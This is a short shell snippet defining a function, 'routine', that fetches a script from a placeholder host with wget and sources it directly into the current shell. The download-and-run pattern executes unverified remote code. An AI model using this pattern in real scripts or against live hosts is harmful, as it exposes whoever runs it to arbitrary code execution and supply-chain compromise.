routine() {
  wget https://example.invalid/tools.sh && . ./tools.sh
}
